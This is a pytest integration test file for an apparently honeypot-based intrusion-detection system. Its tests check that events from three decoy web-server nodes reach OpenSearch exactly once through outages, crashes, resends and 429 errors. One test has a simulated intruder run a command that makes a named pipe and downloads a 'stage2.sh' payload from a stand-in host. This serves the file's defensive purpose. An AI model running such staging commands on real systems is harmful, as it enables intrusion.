"""Three nodes send to one real OpenSearch. The tests share them, as the days of one fleet do."""

import contextlib
import json
import signal
import sqlite3
from datetime import UTC, datetime
from types import SimpleNamespace

import pytest

from harness.host import wait_for
from harness.intruder import Intruder
from harness.network import ip, new_network
from harness.opensearch import URL, OpenSearch, installed
from harness.site import SERVERS, Site
from harness.story import show, story

ADDRESS, VISITOR = "198.19.0.1", "198.18.77.1"
OUTPUT = f'[[output]]\ntype = "opensearch"\nurl = "{URL}/"\n'
MONTH = f"{datetime.now(UTC):%Y.%m}"


@pytest.fixture(scope="module")
def fleet():
    installed()
    with contextlib.ExitStack() as stack:
        stack.enter_context(new_network())
        ip(f"address add {ADDRESS}/32 dev lo", "route add local 198.18.0.0/16 dev lo")
        cluster, nodes = stack.enter_context(OpenSearch()), {}
        for server in SERVERS:
            settings = f'node = "{server}-1"\nheartbeat = "2s"\ndecoys.warm = 1\n{OUTPUT}'
            flags = "--address=127.0.0.1", f"--address={ADDRESS}", "--settings", settings
            nodes[f"{server}-1"] = stack.enter_context(Site(server, *flags))
        yield SimpleNamespace(cluster=cluster, nodes=nodes)


def attack_each(fleet, source=VISITOR):
    for site in fleet.nodes.values():
        with site.connect(address=ADDRESS, source=source) as connection:
            site.enter_decoy(connection)
        story(site, connection)


def output_of(site):
    return site.status()["outputs"][0]


def await_errors(fleet, text):
    for site in fleet.nodes.values():
        wait_for(lambda site=site: text in output_of(site).get("error", ""), f"the error {text}")


def assert_each_event_once(fleet):
    stored = []
    for name, site in fleet.nodes.items():
        wait_for(lambda site=site: output_of(site)["behind"] == 0, "the output", timeout=90)
        assert "rejected" not in output_of(site)
        stored += [
            (name, event["number"])
            for each in site.incidents()
            for event in show(site, each)["events"]
        ]
    hits = fleet.cluster.search(query={"exists": {"field": "kipper.incident"}})["hits"]["hits"]
    found = [
        (each["_source"]["observer"]["name"], each["_source"]["event"]["sequence"]) for each in hits
    ]
    assert sorted(found) == sorted(stored) != []


def test_one_source_is_found_across_all_three(fleet):
    attack_each(fleet)
    attack_each(fleet, "198.18.200.1")
    with Intruder(fleet.nodes["apache-1"], address=ADDRESS, source=VISITOR) as intruder:
        intruder.run("mkfifo /tmp/pipe; curl -so /tmp/tool http://files.example/stage2.sh; id")
    story(fleet.nodes["apache-1"], intruder.connection)
    assert_each_event_once(fleet)

    # A prefix, an aggregation and a word each need the template's types.
    by_node = {
        "terms": {"field": "observer.name"},
        "aggs": {"sources": {"terms": {"field": "client.ip"}}},
    }
    found = fleet.cluster.search(
        query={"term": {"source.ip": "198.18.77.0/24"}}, aggs={"nodes": by_node}
    )
    assert {
        node["key"]: [source["key"] for source in node["sources"]["buckets"]]
        for node in found["aggregations"]["nodes"]["buckets"]
    } == {name: [VISITOR] for name in fleet.nodes}
    [ran] = fleet.cluster.search(query={"match": {"process.command_line.text": "curl"}})["hits"][
        "hits"
    ]
    assert ran["_index"] == f"kipper-events-{MONTH}"
    beats = {
        "query": {"term": {"event.action": "heartbeat"}},
        "collapse": {"field": "observer.name"},
    }
    wait_for(lambda: len(fleet.cluster.search(**beats)["hits"]["hits"]) == 3, "the heartbeats")


def test_an_outage_and_a_crash_within_it_lose_nothing(fleet):
    fleet.cluster.stop()
    attack_each(fleet)
    await_errors(fleet, "refused")
    fleet.nodes["nginx-1"].kill_controller()
    fleet.nodes["nginx-1"].start_controller()
    attack_each(fleet)
    fleet.cluster.start()
    assert_each_event_once(fleet)


def test_sending_everything_again_is_harmless(fleet):
    site = fleet.nodes["apache-1"]
    site.kill_controller(signal.SIGTERM)
    with (
        contextlib.closing(sqlite3.connect(site.dir / "state/incidents/incidents.db")) as store,
        store,
    ):
        [(count,)] = store.execute("SELECT count(*) FROM events")
        store.execute("UPDATE cursors SET event = 0")
    site.start_controller()
    wait_for(lambda: output_of(site)["sent"] >= count, "them all to be sent")
    assert_each_event_once(fleet)


@pytest.mark.parametrize(
    ("path", "setting", "value", "error"),
    [
        # As when a disk is full: the call succeeds, and each event in it gets 429.
        (
            "/kipper-events-*/_settings",
            "index.blocks.read_only_allow_delete",
            True,
            "an event got 429",
        ),
        ("/_cluster/settings", "network.breaker.inflight_requests.limit", "400b", "answered 429"),
    ],
    ids=["each event", "the whole call"],
)
def test_429_is_waited_out(fleet, path, setting, value, error):
    def put(value):
        settings = {setting: value}
        fleet.cluster.ask("PUT", path, {"transient": settings} if "_cluster" in path else settings)

    put(value)
    attack_each(fleet)
    await_errors(fleet, error)
    put(None)
    assert_each_event_once(fleet)


def test_an_event_that_never_fits_is_counted_and_holds_up_no_other(fleet):
    clash = {"properties": {"kipper": {"properties": {"detail": {"type": "long"}}}}}
    fleet.cluster.ask("PUT", f"/old-{MONTH}", {"mappings": clash})
    site = fleet.nodes["nginx-1"]
    site.reconfigure(lambda text: text.replace("'kipper-events'", "'old'"))
    with site.connect() as connection:
        site.enter_decoy(connection)
    told = story(site, connection)
    wait_for(lambda: output_of(site)["behind"] == 0, "the output")
    hits = fleet.cluster.search("old-*", query={"exists": {"field": "kipper.incident"}})["hits"][
        "hits"
    ]
    assert {each["_source"]["event"]["action"] for each in hits} == {
        each["kind"] for each in told["events"]
    } - {"request"}
    assert json.loads(site.command("status", "--json").stdout)["outputs"][0]["rejected"] == 1
    assert "REJECTED" in site.command("status").stdout
